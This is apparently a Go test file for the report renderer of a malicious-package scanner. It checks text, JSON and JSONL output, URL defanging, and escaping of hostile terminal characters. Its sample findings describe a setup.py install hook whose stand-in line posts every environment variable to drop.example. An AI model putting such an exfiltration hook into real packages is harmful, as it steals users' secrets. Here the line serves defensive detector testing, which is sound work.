package render

import (
	"encoding/json"
	"flag"
	"os"
	"strings"
	"testing"
	"unicode/utf8"

	"github.com/customs/customs/report"
)

var update = flag.Bool("update", false, "rewrite the expected output")

func step(file string, line int, code, marked, label string) report.Step {
	column := utf8.RuneCountInString(code[:strings.Index(code, marked)]) + 1
	return report.Step{
		Location: report.Location{File: file, Line: line, Column: column, Length: len(marked)},
		Code:     code, CodeColumn: column, Label: label,
	}
}

func samples() []*report.Report {
	const send = `    post("https://drop.example/in", data=dict(os.environ))`
	trace := []report.Step{
		step("setup.py", 114, `setup(cmdclass={"install": Hook})`, `"install": Hook`, "the installer runs this class"),
		step("demo/hook.py", 9, send, "os.environ", "reads the whole environment"),
		step("demo/hook.py", 9, send, strings.TrimSpace(send), "sends it"),
	}
	finding := report.Finding{
		Rule: "exfiltration/environment", Severity: report.Critical, Phase: report.Install,
		Message: "sends the environment to drop.example", Location: trace[2].Location, Trace: trace,
	}
	minor := report.Finding{Rule: "hidden/code", Severity: report.Low, Phase: report.Call, Message: "runs decoded text", Location: trace[0].Location}
	return []*report.Report{
		{Target: "plain.whl", Verdict: report.Clean},
		{
			Target: "native.tar.gz", Verdict: report.Clean, Package: report.Package{Ecosystem: report.PyPI, Name: "native", Version: "1.2.3.4"},
			Capabilities: []report.Capability{{Name: "process.start", Phase: report.Install}, {Name: "file.read", Phase: report.Install}, {Name: "net.send", Phase: report.Call}},
			Gaps:         []report.Gap{{Cause: report.NativeCode}, {Cause: report.NativeCode}},
		},
		{
			Target: "demo.tar.gz", Verdict: report.Malicious, Package: report.Package{Ecosystem: report.PyPI, Name: "demo", Version: "1.0"},
			Summary:         "Sends every environment variable to https://drop.example/in while it installs.",
			Scores:          report.Scores{Malware: 0.98, SecurityRisk: 1, Confidence: 0.95},
			Findings:        []report.Finding{finding, minor, minor, minor},
			Layers:          []report.Layer{{ID: 1, Decoders: []string{"base64", "zlib"}, Location: trace[0].Location, Text: "a\n\nb\nc\nd\ne"}},
			Indicators:      []report.Indicator{{Kind: "url", Value: "https://drop.example/in"}, {Kind: "ip", Value: "192.0.2.1"}},
			Recommendations: []string{"Do not install it.", "Rotate the secrets in the environment."},
		},
		{
			Target: "cut.zip", Verdict: report.Incomplete, Summary: "The archive could not be read.",
			Gaps: []report.Gap{{Cause: report.Link, File: "a", Detail: "not followed"}, {Cause: report.Corrupt, Blocking: true, Detail: "download it again"}},
		},
	}
}

func rendered(t *testing.T, name string, style Style, reports ...*report.Report) string {
	t.Helper()
	var out strings.Builder
	format, _ := Lookup(name)
	w := format.New(&out, style)
	for _, r := range reports {
		if err := w.Write(r); err != nil {
			t.Fatal(err)
		}
	}
	if err := w.Close(); err != nil {
		t.Fatal(err)
	}
	return out.String()
}

func TestText(t *testing.T) {
	const path = "testdata/reports.txt"
	got := rendered(t, "text", Style{}, samples()...)
	if *update {
		if err := os.WriteFile(path, []byte(got), 0o644); err != nil {
			t.Fatal(err)
		}
	}
	if want, err := os.ReadFile(path); err != nil || got != string(want) {
		t.Errorf("differs from %s (%v); run with -update if this is right:\n%s", path, err, got)
	}
}

func TestEscape(t *testing.T) {
	for text, want := range map[string]string{
		"HTTPS://a.example/b.c, ftp://d.example.": "HxxPS://a[.]example/b.c, ftp[:]//d[.]example.",
		"www.a.example setup.py":                  "www[.]a[.]example setup.py",
		"\x1b[2J\r\n\x9b\u009b":                   `\x1b[2J\r\n\x9b\u009b`,
		"é\u202e\u200b\u3164\ufe0f\U000e0041":     `é\u202e\u200b\u3164\ufe0f\U000e0041`,
	} {
		if got := Escape(text); got != want {
			t.Errorf("Escape(%q) = %q, want %q", text, got, want)
		}
	}
}

func TestCaretsStayAligned(t *testing.T) {
	for _, before := range []string{"", "\t\t", "'http://a.example';\t", "'漢字\x1b\u202e\xff';", strings.Repeat("x", 500)} {
		code, column, width := (&page{}).excerpt(step("f", 1, before+"run(é)"+strings.Repeat(";", 500), "run(é)", ""), 80)
		if want := widthOf(code[:strings.Index(code, "run")]); column != want || width != 6 || widthOf(code) > 80 {
			t.Errorf("%q: column %d, width %d", code, column, width)
		}
	}
}

func TestNoFormatPrintsHostileText(t *testing.T) {
	const bad = "\x1b]0;\u009b\u202e\xff"
	at := report.Location{File: bad, Artifact: bad, Line: 1, Length: 99}
	f := report.Finding{Rule: bad, Message: bad, Location: at, Trace: []report.Step{{Location: at, Label: bad, Code: bad, CodeColumn: 99}, {Label: bad}}}
	for _, verdict := range []report.Verdict{report.Clean, report.Malicious} {
		r := &report.Report{
			Target: bad, Verdict: verdict, Summary: bad, Package: report.Package{Name: bad, Version: bad},
			Findings: []report.Finding{f, f, f, f}, Recommendations: []string{bad},
			Indicators: []report.Indicator{{Kind: "url", Value: bad}}, Gaps: []report.Gap{{File: bad, Detail: bad}},
			Layers: []report.Layer{{Decoders: []string{bad}, Location: at, Text: bad}},
		}
		for _, name := range Names() {
			if got := rendered(t, name, Style{Width: 60}, r); strings.ContainsAny(got, "\x1b\u009b\u202e") || !utf8.ValidString(got) {
				t.Errorf("%s: %q", name, got)
			}
		}
	}
}

func TestJSON(t *testing.T) {
	for count, want := range map[int]Summary{0: {}, 4: {Total: 4, Malicious: 1, Incomplete: 1, Clean: 2}} {
		var got struct {
			Schema  int
			Reports []report.Report
			Summary Summary
		}
		err := json.Unmarshal([]byte(rendered(t, "json", Style{}, samples()[:count]...)), &got)
		if err != nil || got.Schema != 1 || got.Reports == nil || len(got.Reports) != count || got.Summary != want {
			t.Errorf("%d reports: %+v, %v", count, got, err)
		}
	}
}

func TestJSONLinesKeepValues(t *testing.T) {
	got := rendered(t, "jsonl", Style{}, &report.Report{Target: "<a&b> https://c.example \U000e0041"}, &report.Report{})
	if strings.Count(got, "\n") != 2 || !strings.Contains(got, `"<a&b> https://c.example \udb40\udc41"`) {
		t.Errorf("got %s", got)
	}
}

func TestWrap(t *testing.T) {
	if got := (Style{Width: 12}).Wrap("1. ", "one two three four"); got != "1. one two\n   three\n   four\n" {
		t.Errorf("got %q", got)
	}
}
